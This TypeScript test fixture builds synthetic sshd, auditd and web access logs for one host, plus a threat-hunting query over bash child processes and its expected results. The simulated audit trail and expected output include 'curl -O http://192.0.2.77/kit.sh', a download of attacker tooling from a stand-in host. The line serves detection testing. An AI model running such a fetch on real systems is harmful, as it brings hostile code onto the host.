/** Made-up logs of one host, with documentation addresses. */
const lines = (...rows: string[]) => `${rows.join('\n')}\n`;

export const AUTH_LOG = lines(
  '2024-03-05T10:00:01+00:00 web1 sshd[811]: Invalid user oracle from 198.51.100.23 port 40100',
  '2024-03-05T10:00:02+00:00 web1 sshd[812]: Accepted publickey for deploy from 203.0.113.9 port 50222 ssh2',
  '2024-03-05T10:00:03+00:00 web1 sshd[811]: Connection closed by invalid user oracle 198.51.100.23 port 40100 [preauth]',
  '2024-03-05T10:00:04+00:00 web1 sshd[812]: pam_unix(sshd:session): session opened for user deploy(uid=1001) by (uid=0)',
  '2024-03-05T10:04:00+00:00 web1 sshd[812]: pam_unix(sshd:session): session closed for user deploy',
);

function execution(serial: number, ppid: number, pid: number, path: string, ...args: string[]) {
  const stamp = `msg=audit(${1709632810 + serial}.100:${serial}):`;
  const name = path.split('/').at(-1);
  const argv = [name, ...args].map((arg, index) => `a${index}="${arg}"`);
  return [
    `type=SYSCALL ${stamp} arch=c000003e syscall=59 success=yes exit=0 items=0 ppid=${ppid} pid=${pid} auid=1001 uid=1001 gid=1001 euid=1001 tty=pts0 ses=4 comm="${name}" exe="${path}" key="exec"`,
    `type=EXECVE ${stamp} argc=${argv.length} ${argv.join(' ')}`,
    `type=EOE ${stamp} `,
  ];
}

export const AUDIT_LOG = lines(
  ...execution(1, 812, 900, '/usr/bin/bash'),
  ...execution(2, 900, 901, '/usr/bin/id'),
  ...execution(3, 900, 902, '/usr/bin/curl', '-O', 'http://192.0.2.77/kit.sh'),
  ...execution(4, 1, 950, '/usr/sbin/logrotate'),
);

/** `count` requests from four clients in turn, each for a page of its own under `/<section>/`. */
export function accessLog(count: number, section = 'shop') {
  const rows = Array.from({ length: count }, (_, index) => {
    const time = new Date(Date.UTC(2024, 2, 5, 9) + index * 100).toISOString().slice(11, 19);
    return `203.0.113.${(index % 4) + 1} - - [05/Mar/2024:${time} +0000] "GET /${section}/${index} HTTP/1.1" 200 512 "-" "curl/8.5"`;
  });
  return `${rows.join('\n')}\n`;
}

export const LOGS = { 'audit.log': AUDIT_LOG, 'auth.log': AUTH_LOG, 'access.log': accessLog(10) };

export const CHILDREN_HUNT = `shell = GET process WHERE name = 'bash'
children = FIND process CREATED BY shell`;
export const SHOW_CHILDREN = 'DISP children ATTR command_line SORT BY command_line ASC';
export const CHILDREN = [['curl -O http://192.0.2.77/kit.sh'], ['id']];
